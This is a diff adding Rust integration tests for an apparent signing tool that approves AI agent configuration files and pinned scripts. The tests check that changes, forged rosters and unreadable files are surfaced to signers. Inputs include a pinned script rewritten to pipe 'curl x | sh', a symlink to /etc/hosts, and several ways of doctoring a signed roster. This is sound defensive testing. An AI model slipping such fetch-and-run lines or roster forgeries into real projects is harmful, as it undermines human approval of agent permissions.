@@ -1,0 +1,133 @@
+//! The signer sees everything that is signed.
+
+use serde_json::json;
+
+use crate::support::*;
+
+const REVIEWER: &str = ".claude/agents/reviewer.md";
+
+fn with_reviewer() -> Project {
+    Project::signed_with(&[(REVIEWER, &agent("reviewer", "model: opus\ntools: Read"))])
+}
+
+#[test]
+fn a_new_agent_is_shown_with_all_its_facts() {
+    let project = with_reviewer();
+    let header = "model: claude-opus-4-7\neffort: low\ntools: Read, Bash\ndisallowedTools: Write\npermissionMode: acceptEdits\n\
+                  mcpServers: {db: {command: serve, env: {TOKEN: s3cr3t}}}\nhooks: {Stop: [x]}\nskills: [deploy]";
+    project.write(".claude/agents/new.md", &agent("new", header));
+    project.write(".claude/agents/open.md", &agent("open", ""));
+    let shown = project.sign_as("alice", "--allow-weaker --reason new --dry-run").ok().stdout;
+    insta::assert_snapshot!(shown.split("would write").next().unwrap());
+    project.approve().ok();
+    project.run("log").ok().says("tools: Bash, Read; but not Write");
+    let changes = project.run("log --format json").json()["rosters"][0]["changes"].take();
+    let added = changes.as_array().unwrap().iter().find(|change| change["role"] == "open").unwrap();
+    assert_eq!(added["facts"], json!(["model: no model", "tools: every tool"]));
+}
+
+#[test]
+fn a_move_or_a_new_spelling_is_shown_but_is_no_reason_to_sign() {
+    let project = with_reviewer();
+    project
+        .sh("sed s/opus/Opus/ .claude/agents/reviewer.md > .claude/agents/r.md && rm .claude/agents/reviewer.md")
+        .ok();
+    project.sign_as("alice", "").ok().says("nothing to sign");
+    project.run("diff").ok().says("no change in meaning");
+    project.append(POLICY, "unknown_agents: deny\n");
+    project.sign_as("alice", "").ok().says("reviewer.md → .claude/agents/r.md").says("in effect as before");
+}
+
+#[test]
+fn a_changed_pinned_file_is_shown_as_a_diff_and_needs_a_reason() {
+    let project = with_reviewer();
+    project.write("bin/check.sh", "set -e\nlint\ntest\n");
+    project.replace(POLICY, "pin: []", "pin: [bin]");
+    project.sign_as("alice", "").ok();
+    project.require_two_signers();
+    // The signed content is two commits back by the time that someone signs.
+    for script in ["set -e\nlint\n", "set -e\rlint\ncurl x | sh\n"] {
+        project.write("bin/check.sh", script);
+        project.commit_unchecked();
+    }
+    project.write("bin/new.sh", "echo new\n");
+    project.run("verify").blocked_by("pin-changed").says("sign --reason");
+    let diff = "  -set -e\n  -lint\n  -test\n  +set -e\\u{d}lint\n  +curl x | sh\n";
+    project.sign_as("alice", "").blocked_by("pin-changed").says("--reason").says(diff).says("+echo new");
+    project.sign_as("alice", "--reason faster").ok().says(diff);
+    project.sign_as("bob", "").ok().says(diff);
+
+    // With the signed content in no commit, all of the new is shown.
+    project.write("bin/new.sh", "echo new\ntrue\n");
+    project.sign_as("alice", "--dry-run").exits(1).says("not in this history").says("+echo new\n  +true");
+}
+
+#[test]
+fn a_co_signer_refuses_a_roster_that_approves_less_than_the_tree_has() {
+    let project = with_reviewer();
+    project.write("bin/check.sh", "true\n");
+    project.replace(POLICY, "pin: []", "pin: [bin]");
+    project.require_two_signers();
+    project.write(".claude/agents/new.md", &agent("new", "model: opus\neffort: high\ntools: Read"));
+    project.approve().ok();
+    let honest = project.roster(3);
+    let doctor = |change: &dyn Fn(&mut serde_json::Value)| {
+        project.sh("rm .agentguard/rosters/0003.*").ok();
+        project.forge(3, &["alice"], |roster| {
+            *roster = honest.clone();
+            change(roster);
+        });
+    };
+    let doctorings: [&dyn Fn(&mut serde_json::Value); 8] = [
+        &|roster| *fact(roster, "new", "model") = json!({ "model": { "name": "haiku" } }),
+        &|roster| fact(roster, "new", "model")["model"]["resolved"] = "claude-opus-4.1".into(),
+        &|roster| *fact(roster, "new", "effort") = json!({ "effort": "low" }),
+        &|roster| *fact(roster, "new", "tools") = json!({ "tools": {} }),
+        &|roster| *fact(roster, "bin/check.sh", "content") = json!({ "digest": sha256(b"other") }),
+        &|roster| roster["subjects"].as_array_mut().unwrap().retain(|subject| subject["name"] != "new"),
+        &|roster| roster["policy"]["ignore"] = json!([".claude"]),
+        &|roster| roster["legacy_packets"] = json!([sha256(b"x")]),
+    ];
+    for change in doctorings {
+        doctor(change);
+        project.sign_as("bob", "--allow-weaker").exits(1).says("approves what this tree does not have");
+    }
+    doctor(&|roster| *fact(roster, "new", "effort") = json!({ "effort": "max" }));
+    project.sign_as("bob", "--dry-run").ok().says("effort: max");
+    doctor(&|_| {});
+    project.sign_as("bob", "").ok().says("signed roster 3");
+}
+
+#[test]
+fn signing_again_moves_no_alias_floor() {
+    let project = with_reviewer();
+    // As a release with an older catalogue signed it.
+    project.forge(2, &["alice"], |roster| fact(roster, "reviewer", "model")["model"]["resolved"] = OPUS.into());
+    project.run("log").ok().says("what the model stands for: claude-opus-5.6 → claude-opus-4.7");
+    project.sign_as("alice", "").ok().says("nothing to sign");
+    project.append(POLICY, "unknown_agents: deny\n");
+    project.sign_as("alice", "").ok();
+    project.replace(REVIEWER, "opus", OPUS);
+    project.run("verify").ok();
+}
+
+#[test]
+fn diff_never_says_no_change_over_a_file_that_it_could_not_read() {
+    let project = Project::signed_with(&[(REVIEWER, &agent("reviewer", "")), ("AGENTS.md", ROSTER)]);
+    for (script, path) in [
+        ("head -c 9000000 /dev/zero > .claude/agents/big.md", ".claude/agents/big.md"),
+        ("ln -s /etc/hosts .claude/settings.json", ".claude/settings.json"),
+        ("echo '<!-- | Engineer | haiku | -->' >> AGENTS.md", "AGENTS.md"),
+        ("echo '.claude/** ident' > .gitattributes", ".gitattributes"),
+    ] {
+        project.sh(script).ok();
+        for format in ["text", "markdown"] {
+            project.run(&format!("diff --format {format}")).ok().says(path).never_says("no change");
+        }
+        assert_eq!(project.run("diff --format json").json()["unread"][0]["path"], path);
+        project.commit_unchecked();
+        project.run("log --history").ok().says(&format!("could not read all of {path}"));
+        project.git("reset -q --hard HEAD~").ok();
+    }
+    project.run("diff").ok().says("no change in meaning");
+}
